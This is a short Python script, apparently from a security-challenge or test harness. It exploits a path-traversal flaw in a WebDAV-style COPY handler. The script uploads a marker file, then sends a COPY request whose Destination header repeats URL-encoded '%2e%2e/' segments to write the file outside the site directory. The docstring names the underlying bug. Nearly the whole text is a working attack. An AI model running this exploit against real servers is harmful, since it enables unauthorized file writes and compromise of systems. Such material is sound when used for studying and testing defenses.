"""The check of a decoded destination starts with no length left, so escaped dots lead out of the site."""

import json
import sys

from teams import Member

told = json.load(sys.stdin)
attacker = Member(told["host"], told["port"])
attacker.put(source := f"{(own := attacker.found_team())}start.txt", "mark")
place = f"{told['path'].removeprefix('/var/lib/app/')}/{told['mark']}"
attacker.send("COPY", source, 204, Destination=f"{own}{'%2e%2e/' * 3}{place}")
